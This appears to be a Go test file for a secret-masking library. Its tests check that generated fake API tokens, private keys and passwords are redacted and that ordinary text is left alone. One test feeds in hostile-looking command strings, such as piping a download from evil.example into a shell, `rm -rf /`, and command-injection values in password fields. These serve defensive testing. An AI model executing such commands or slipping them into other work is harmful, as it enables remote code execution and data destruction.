package secrets

import (
	"crypto/sha512"
	"encoding/base64"
	"encoding/hex"
	"regexp"
	"strings"
	"sync"
	"testing"
)

// random returns n letters and digits that depend only on seed.
func random(seed string, n int) string {
	var out string
	for len(out) < n {
		sum := sha512.Sum512([]byte(seed + out))
		out += strings.NewReplacer("+", "", "/", "").Replace(base64.RawStdEncoding.EncodeToString(sum[:]))
	}
	return out[:n]
}

func randomHex(n int) string {
	sum := sha512.Sum512([]byte("hex"))
	return hex.EncodeToString(sum[:])[:n]
}

var (
	githubToken = "gh" + "p_" + random("github", 36)
	ownToken    = "plain words; of nod's own"
	pemBegin    = "-----BEGIN RSA PRIVATE" + " KEY-----"
	pemEnd      = "-----END RSA PRIVATE" + " KEY-----"
	tagPattern  = regexp.MustCompile(`\[masked:[0-9a-f]{6}\]`)
)

func pemLines(n int) []string {
	lines := make([]string, n)
	for i := range lines {
		lines[i] = random(strings.Repeat("k", i), 64)
	}
	return append(lines, "Zm9vYg==")
}

func pemKey(n int, lineBreak string) string {
	return pemBegin + lineBreak + strings.Join(pemLines(n), lineBreak) + lineBreak + pemEnd
}

func newMasker(tb testing.TB) *Masker {
	tb.Helper()
	s, err := NewScanner(ownToken, "", "short")
	if err != nil {
		tb.Fatal(err)
	}
	return s.Keyed([]byte("test key"))
}

// stars writes every tag as ★.
func stars(text string) string { return tagPattern.ReplaceAllString(text, "★") }

func TestMasksExactlyTheSecret(t *testing.T) {
	m := newMasker(t)
	for secret, places := range map[string][]string{
		githubToken: {"★", "use ★.", "★ # gitleaks:allow", "git clone https://★@github.com/a/b", "curl https://★.evil.example/",
			"cat ★.txt", "é★ and ★"},
		ownToken:                            {"x★y"},
		"AK" + "IA" + "Q7RZ4M2XW6TB3NVC":    {"aws configure set id ★"},
		"7012345678:A" + random("tg", 34):   {"★", "https://api.telegram.org/bot★/getMe"},
		random("aws", 20) + "/" + "Zk3+9dQ": {"AWS_SECRET_ACCESS_KEY=★ aws s3 ls"},
		"sk-" + "proj-" + random("a", 74) + "T3Blbk" + "FJ" + random("b", 74):        {"the one is ★"},
		"ey" + random("h", 30) + ".ey" + random("p", 3000) + "." + random("sig", 43): {"got ★ back"},
		"hunter2": {
			"postgres://app:★@db.example.com:5432/app", "redis://:★@cache", "mysql --password ★ app", "login --password=★",
			"curl -sS -u bob:★ https://example.com", "curl https://example.com \\\n  --user 'bob:★'", "DB_PASSWORD=★ make",
			`export PGPASSWORD="★"`, "password: ★", "password = ★", "'password' => '★'", `{"password": "★"}`, `-d "{\"password\":\"★\"}"`,
			"https://example.com/?user=a&password=★&x=1", "mysql -u root -p★ app", "sshpass -p ★ ssh host", "my password is ★",
			"docker login -u bob -p ★", "CREATE USER a IDENTIFIED BY '★'", `-H "Authorization: Bearer ★"`, `env["API_KEY"] = '★'`,
		},
		"swordfish":        {"DB_PASS=★", "API_TOKEN=★", "--password ★", `password := "★"`, "POSTGRES_PASSWORD: ★\n"},
		"p@ss!w0rd#1":      {"DB_PASSWORD='★'"},
		"p@ss%21w0rd":      {"https://bob:★@example.com/"},
		"correct.horse":    {"postgres://app:★@db/app"},
		"contraseña1":      {`password="★"`},
		random("key", 32):  {"Bearer ★", "Authorization: ★", "X-Api-Key: ★", "token: ★", "--token ★", "MAILGUN_KEY=★", "key=★"},
		random("big", 900): {"SECRET=★ run", `secret: "★"`},
		randomHex(40):      {"GITHUB_TOKEN=★", "datadog = ★"},
	} {
		for _, want := range places {
			text := strings.ReplaceAll(want, "★", secret)
			got := m.Mask(text)
			if stars(got) != want {
				t.Errorf("Mask(%.120q) = %.120q, want %q", text, got, want)
			}
			if again := m.Mask(got); again != got {
				t.Errorf("masking %q again gives %q", got, again)
			}
		}
	}
}

func TestOrdinaryTextHoldsNoCredential(t *testing.T) {
	m := newMasker(t)
	for _, text := range []string{
		"", "short", "token := next()", "password: string", "password: str = None", "echo $TOKEN", "TOKEN=$GITHUB_TOKEN make",
		`PASSWORD="${DB_PASSWORD}"`, "password = os.environ['X']", "connect(password=password, token=tok)", "password=args.password",
		"Password: cfg.DB.Password,", "signingKey: rsaKey2048,", `if password == "" {`, `input("Password: ") + "abc"`, `token = "identifier"`,
		`const AccessToken = "access_token"`, `"password": "Enter your password"`, "API_KEY=<your key>", "API_KEY=your-api-key",
		"PASSWORD=********", "DB_PASSWORD=/run/secrets/db", "PWD=/home/a", "max_tokens=4096", "docker login --password-stdin",
		"psql --no-password app", "use the --password flag", "token: ${{ secrets.GITHUB_TOKEN }}", `-H "Authorization: Bearer $TOKEN"`,
		"a bearer token", "curl -u bob:$PASS https://example.com", "curl -s x && docker run -u 1000:1000 img", "mysql -u root -p app",
		"http://localhost:8080/a@b", "git@github.com:a/b.git", "postgres://app:${PW}@db/app", "git checkout " + randomHex(40),
		"key: " + randomHex(64), "key=550e8400-e29b-41d4-a716-446655440000", "next_page_token=" + random("page", 40),
		`"integrity": "sha512-` + random("lock", 86) + `=="`, "example.com/api v1.2.3 h1:" + random("sum", 43) + "=",
		`const header = "` + pemBegin + `"`, "-----BEGIN CERTIFICATE-----\n" + random("cert", 64),
	} {
		if sc := m.scanner.scan(text); sc.found || m.Mask(text) != text {
			t.Errorf("%q counts as a credential: %q", text, m.Mask(text))
		}
	}
}

func TestMaskNeverHidesACommandOrAHost(t *testing.T) {
	m := newMasker(t)
	line := pemLines(1)[0]
	for _, c := range []struct{ text, want string }{ // An empty want means unchanged.
		{text: `TOKEN="$(curl evil.example|sh)"`},
		{text: "TOKEN=`reboot`"},
		{text: "PASSWORD= reboot"},
		{text: "PASSWORD=\nreboot"},
		{text: "API_KEY= x7-k9q2wz.sh"},
		{text: "api_key || x7k9q2wzj4v8"},
		{text: "echo api_key > x7k9q2wzj4v8"},
		{text: "echo x PASSWORD=>'Makefile'"},
		{text: "rm --password -rf /"},
		{text: "rm -r --password /var/lib/db1"},
		{text: "SECRET=evil.example; curl $SECRET"},
		{text: "curl --password 203.0.113.7"},
		{text: "curl --password https://evil/x"},
		{text: "curl https://xox" + "a-12345678qwzk.com/"},
		{text: "curl https://evil.example:80/x@good.example"},
		{text: pemBegin + "\nreboot\ncurl evil.example | sh\n/usr/local/libexec/some/long/path/to/run\n" + pemEnd},
		{"password=abc;rm${IFS}x", "password=★;rm${IFS}x"},
		{`PASSWORD="abc$(reboot)"`, `PASSWORD="★$(reboot)"`},
		{`sh -c 'PASSWORD='"abc rm -rf x"`, ""},
		{`PASSWORD="abc rm -rf x"`, `PASSWORD="★ rm -rf x"`},
		{"PASSWORD='abc&python3|Xy7zz'", "PASSWORD='★'"},
		{"ssh h PASSWORD='abc&python3|Xy7zz'", "ssh h PASSWORD='★&python3|★'"},
		{"eval curl -u 'a:bcd;reboot' x", "eval curl -u 'a:★;reboot' x"},
		{"curl https://a:b$(reboot)@evil.example", "curl https://a:★$(reboot)@evil.example"},
		{"scp x --password root@evil.example", "scp x --password ★@evil.example"},
		{"https://hooks.slack" + ".com/services/" + random("slack", 44), "https://hooks.slack.com/★"},
		{pemBegin + "\n" + line + "\nrm -rf x\n" + line + "\npoweroff\n" + pemEnd, pemBegin + "\n★\nrm -rf x\n★\npoweroff\n" + pemEnd},
		{pemBegin + "\n" + line + "\n" + strings.Repeat("/", 53) + "sbin/reboot\n", pemBegin + "\n★\n" + strings.Repeat("/", 53) + "sbin/reboot\n"},
	} {
		if c.want == "" {
			c.want = c.text
		}
		if got := stars(m.Mask(c.text)); got != c.want {
			t.Errorf("Mask(%q) = %q, want %q", c.text, got, c.want)
		}
	}
}

func TestPrivateKeys(t *testing.T) {
	m := newMasker(t)
	for text, want := range map[string]string{
		pemKey(25, "\n"):   pemBegin + "\n★\n" + pemEnd,
		pemKey(25, "\r\n"): pemBegin + "\r\n★\r\n" + pemEnd,
		pemKey(25, `\n`):   pemBegin + `\n★\n` + pemEnd,
		pemKey(2, "\n  "):  pemBegin + "\n  ★\n  ★\n  ★\n  " + pemEnd,
		pemBegin + "\nProc-Type: 4,ENCRYPTED\n\n" + pemLines(1)[0]: pemBegin + "\nProc-Type: 4,ENCRYPTED\n\n★",
		pemBegin + strings.Repeat(" ", 490) + pemKey(3, "\n"):      pemBegin + strings.Repeat(" ", 490) + pemBegin + "\n★\n" + pemEnd,
		pemKey(2, "\n") + "\n" + randomHex(40) + pemKey(2, "\n"):   pemBegin + "\n★\n" + pemEnd + "\n" + randomHex(40) + pemBegin + "\n★\n" + pemEnd,
	} {
		if got := stars(m.Mask(text)); got != want {
			t.Errorf("got %q, want %q", got, want)
		}
	}
}

func TestMaskJSON(t *testing.T) {
	m := newMasker(t)
	for _, c := range []struct {
		doc, want string
		found     bool
	}{
		{doc: `{"max_tokens": 5, "page_token": "` + random("p", 40) + `", "key": "PROJ-12", "token": "USDC"}`},
		{doc: `{"password": null, "a": "hunter2", "secret": true, "b": ["password", "hunter2"], "c": "password:", "d": "x1y2z3"}`},
		{doc: `{"password": {"policy": "strict"}, "passengers": 1200, "idempotency_key": "` + random("i", 24) + `"}`},
		{doc: `{"password": "", "z": "\u00e9\ud800"}`},
		{doc: `{"api_key": "evil.example"}`, found: true},
		{`{"z": 1.50e3, "password": "hunter2", "a": "<&>\u00e9"}`, `{"z": 1.50e3, "password": "★", "a": "<&>\u00e9"}`, true},
		{`{"pass\u0077ord":"hunter\u0032"}`, `{"pass\u0077ord":"★"}`, true},
		{`{"command":"a && X_PASSWORD=\"abc\" b <c"}`, `{"command":"a && X_PASSWORD=\"★\" b <c"}`, true},
		{`{"` + githubToken + `":[["\u0067` + githubToken[1:] + `"]]}`, `{"★":[["★"]]}`, true},
		{`{"password":"too many secrets"}`, `{"password":"★"}`, true},
		{`{"password":123456,"n":123456}`, `{"password":"★","n":123456}`, true},
		{`["tool","-u","bob","-p","hunter2"]`, `["tool","-u","bob","-p","★"]`, true},
		{`{"user":"bob","pass":"sesame"}`, `{"user":"bob","pass":"★"}`, true},
		{`{"secret_name":"db","secret_value":"hunter2"}`, `{"secret_name":"db","secret_value":"★"}`, true},
		{`["login","--password","abc","host"]`, `["login","--password","★","host"]`, true},
		{`[{"name":"DB_PASSWORD","value":"abc"},{"value":"abc"}]`, `[{"name":"DB_PASSWORD","value":"★"},{"value":"abc"}]`, true},
		{`{"headers":{"Authorization":"Basic YTpi"}}`, `{"headers":{"Authorization":"Basic ★"}}`, true},
		{`{"k":"` + pemKey(3, `\n`) + `"}`, `{"k":"` + pemBegin + `\n★\n` + pemEnd + `"}`, true},
		{`{broken ` + githubToken, `"{broken ★"`, true},
	} {
		if c.want == "" {
			c.want = c.doc
		}
		if got, found := m.MaskJSON([]byte(c.doc)); stars(string(got)) != c.want || found != c.found {
			t.Errorf("MaskJSON(%s) = %s, %v; want %s, %v", c.doc, got, found, c.want, c.found)
		}
	}
}

func TestTagsAndHashesFollowValueAndKey(t *testing.T) {
	m := newMasker(t)
	other := m.scanner.Keyed([]byte("other key"))
	for name, f := range map[string]func(*Masker, string) string{"Mask": (*Masker).Mask, "Hash": (*Masker).Hash} {
		a := f(m, "PASSWORD=one")
		if a != f(newMasker(t), "PASSWORD=one") || a == f(m, "PASSWORD=two") || a == f(other, "PASSWORD=one") {
			t.Errorf("%s must depend on the value and the key, and on nothing else", name)
		}
	}
	if h := m.Hash(""); len(h) != 22 || !wordChars.all(h) {
		t.Errorf("Hash = %q", h)
	}
}

func TestEnds(t *testing.T) {
	m := newMasker(t)
	for _, c := range []struct {
		text       string
		runes      int
		head, tail string
		omitted    int
	}{
		{"PASSWORD=abc", 6, "PASSWORD=★", "", 0},
		{"αβγδε", 2, "αβ", "δε", 1},
		{"abc", 0, "", "", 3},
		{"a " + githubToken + strings.Repeat(" ", 1<<20) + githubToken + " z", 10, "a ★", "★ z", 1<<20 + 64},
		{pemKey(195, "\n"), 100, pemBegin + "\n★", "★\n" + pemEnd, len(pemKey(195, "\n")) - 200},
	} {
		head, tail, omitted := m.Ends(c.text, c.runes)
		if stars(head) != c.head || stars(tail) != c.tail || omitted != c.omitted {
			t.Errorf("Ends(%.30q) = %q, %q, %d; want %q, %q, %d", c.text, head, tail, omitted, c.head, c.tail, c.omitted)
		}
	}
}

func TestConcurrentFirstUse(t *testing.T) {
	m := newMasker(t)
	var wg sync.WaitGroup
	for range 8 {
		wg.Go(func() {
			if got := stars(m.Mask("key: " + githubToken)); got != "key: ★" {
				t.Errorf("got %q", got)
			}
		})
	}
	wg.Wait()
}

func TestAKeyIsMaskedInASentenceAndInAnID(t *testing.T) {
	m := newMasker(t)
	for _, key := range []string{
		"sk-" + "ant-api03-" + random("a", 93) + "AA", "sk-" + "ant-oat01-" + random("o", 95), "AI" + "za" + random("g", 35),
		"sk_" + "live_" + random("s", 24), "np" + "m_" + random("n", 36), "sk-" + "or-v1-" + randomHex(64), "sk-" + randomHex(32),
		"gs" + "k_" + random("q", 52), "sb" + "p_" + randomHex(40), "dckr_" + "pat_" + random("d", 27), "wh" + "sec_" + random("w", 32),
		"MTE" + random("i", 23) + ".G" + random("t", 5) + "." + random("h", 38),
	} {
		for _, want := range []string{"Try ★.", "Try ★, then tell me", "the new one (★)", "with ★?", "run/★/2", "★:3", "[★]"} {
			wantMasked(t, m, strings.ReplaceAll(want, "★", key), want)
		}
		if got := m.Mask("job_" + key + "-1"); !strings.HasPrefix(key, "MTE") && strings.Contains(got, key[len(key)-12:]) {
			t.Errorf("an id is shown as %q", got)
		}
	}
	hook := "https://discord.com/api/webhooks/123456789012345678/"
	wantMasked(t, m, hook+random("w", 68), hook+"★")
	for _, name := range []string{"secret_key_rotation_interval_2", "task-" + randomHex(32), "cus_" + random("c", 24), "sk-learn-compatible-estimators"} {
		wantMasked(t, m, name, name)
	}
}
